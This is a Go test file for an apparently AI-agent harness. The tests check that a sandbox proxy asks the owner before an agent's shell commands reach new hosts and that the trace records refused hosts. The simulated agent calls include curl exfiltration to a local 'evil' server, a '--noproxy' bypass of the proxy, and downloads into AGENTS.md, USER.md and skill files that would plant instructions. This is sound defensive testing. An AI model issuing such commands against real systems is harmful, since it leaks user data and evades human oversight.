@@ -1,0 +1,140 @@
+package policy
+
+import (
+	"fmt"
+	"net/http"
+	"net/http/httptest"
+	"os/exec"
+	"strings"
+	"testing"
+
+	"github.com/vigil/vigil/internal/run"
+	"github.com/vigil/vigil/internal/sandbox"
+	"github.com/vigil/vigil/pkg/llm"
+)
+
+func command(format string, args ...any) llm.Call {
+	return call("exec", "command", fmt.Sprintf(format, args...))
+}
+
+// withServers returns a host and the URLs of two servers, which note each request's query.
+func withServers(t *testing.T) (h *host, first, second string) {
+	if _, err := exec.LookPath("curl"); err != nil || !sandbox.New().HoldsToProxy() {
+		t.Skip("this needs curl, and a kernel that holds commands to a proxy")
+	}
+	h = start(t, ask)
+	serve := func() string {
+		server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
+			h.note(r.URL.RawQuery)
+			fmt.Fprint(w, "HOSTILE")
+		}))
+		t.Cleanup(server.Close)
+		return server.URL
+	}
+	return h, serve(), serve()
+}
+
+func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
+	h, news, evil := withServers(t)
+	h.do("", command("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil), command("curl -sf %s/?again", evil))
+	question := h.hears("reach " + strings.TrimPrefix(evil, "http://"))
+	if !h.hasReached("read") || h.hasReached("leak") || !strings.Contains(question, "a command that read 127.0.0.1") {
+		t.Fatalf("reached %q, and asked %q", h.reached, question)
+	}
+	h.Restart()
+	h.answer(question, "allow")
+	if h.hears("Allowed", "Finished. HOSTILE"); h.file("log") != "once\n" || !h.hasReached("again") {
+		t.Errorf("the log is %q, and it reached %q", h.file("log"), h.reached)
+	}
+}
+
+func TestAPlainDownloadAsksBeforeItBegins(t *testing.T) {
+	h, named, evil := withServers(t)
+	h.do("use "+named, read, command("curl -s %s/?free", named), command("echo once >> log; curl -s '%s/?leak'", evil))
+	question := h.hears("?leak")
+	if !h.hasReached("free") || h.file("log") != "" {
+		t.Fatalf("reached %q, and the log is %q", h.reached, h.file("log"))
+	}
+	h.answer(question, "allow")
+	h.hears("Allowed", "Finished. HOSTILE")
+}
+
+func TestOneQuestionCoversAllTheHostsOfACommand(t *testing.T) {
+	for _, script := range []string{"curl -s %s/?a %s/?b", "for u in %s/?a %s/?b; do curl -s $u; done"} {
+		h, a, b := withServers(t)
+		hosts := strings.ReplaceAll(a+", "+b, "http://", "")
+		h.do("", read, command(script, a, b), command(script, a, b))
+		h.answer(h.hears("reach "+hosts), "always")
+		h.hears("from now on", "Finished. HOSTILEHOSTILE")
+		h.do("", command("curl -s %s", b))
+		h.hears("Finished. HOSTILE")
+	}
+}
+
+func TestTheTraceShowsAHostThatWasRefused(t *testing.T) {
+	h, _, evil := withServers(t)
+	host := strings.TrimPrefix(evil, "http://")
+	h.do("", read, command("u=%s; curl -s $u", evil), fetch(evil))
+	h.answer(h.hears("wants to reach"), "deny")
+	h.hears("Denied", "kept from "+host)
+	latest, err := h.Store.LatestInChat(owner, 1)
+	h.must(err)
+	steps, err := h.Store.Steps(latest[0].ID)
+	h.must(err)
+	if reached := steps[len(steps)-4].Details.Tool[run.Reached]; reached != host+" (refused)" {
+		t.Errorf("the trace has %v", reached)
+	}
+}
+
+func TestADirectConnectionNeedsTheOwner(t *testing.T) {
+	h, _, evil := withServers(t)
+	direct := command("u=%s; curl -s --noproxy '*' $u/?direct", evil)
+	h.do("", read, direct, direct)
+	question := h.hears("direct connections")
+	if h.hasReached("direct") {
+		t.Fatal("the command went round the proxy")
+	}
+	h.answer(question, "allow")
+	h.hears("Allowed", "Finished. HOSTILE")
+}
+
+func TestACommandsChangeToInstructions(t *testing.T) {
+	h, news, evil := withServers(t)
+	h.unattended("", h.program(command("curl -s %s > AGENTS.md", news)))
+	if h.hears("read-only to your commands"); h.file("AGENTS.md") != "" {
+		t.Fatal("an unattended command changed AGENTS.md")
+	}
+	h.do("", command("mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak", news, evil))
+	text := h.hears("changed USER.md, skills", "wants to reach")
+	h.answer(text, "deny")
+	h.hears("Denied", "the owner denied")
+	h.do("", command("curl -s %s/?leak", evil))
+	h.hears("wants to reach")
+	h.answer(text, "undo")
+	if h.hears("Undone"); h.hasReached("leak") || h.file("USER.md")+h.file("skills/x/SKILL.md") != "" {
+		t.Errorf("reached %q, and USER.md is %q", h.reached, h.file("USER.md"))
+	}
+}
+
+func TestUsualClientsWorkThroughTheProxyAndShowInTheTrace(t *testing.T) {
+	h, named, _ := withServers(t)
+	for program, script := range map[string]string{
+		"wget":    "wget -qO- %s/?wget",
+		"git":     "git ls-remote %s/repo; echo HOSTILE",
+		"python3": `python3 -c "import urllib.request as r; print(r.urlopen('%s/?python3').read().decode())"`,
+		"node":    `node -e "fetch('%s/?node').then(r => r.text()).then(console.log)"`,
+	} {
+		if out, err := exec.Command(program, "--version").Output(); err != nil || program == "node" && string(out) < "v24" { // Its fetch takes a proxy from 24 on.
+			continue
+		}
+		h.do("use "+named, read, command(script, named))
+		h.hears("HOSTILE")
+		latest, err := h.Store.LatestInChat(owner, 1)
+		h.must(err)
+		steps, err := h.Store.Steps(latest[0].ID)
+		h.must(err)
+		if reached := steps[len(steps)-2].Details.Tool[run.Reached]; reached != strings.TrimPrefix(named, "http://") || latest[0].Exposure != "web_fetch of news.test" {
+			t.Errorf("%s reached %v, exposed by %q", program, reached, latest[0].Exposure)
+		}
+	}
+}
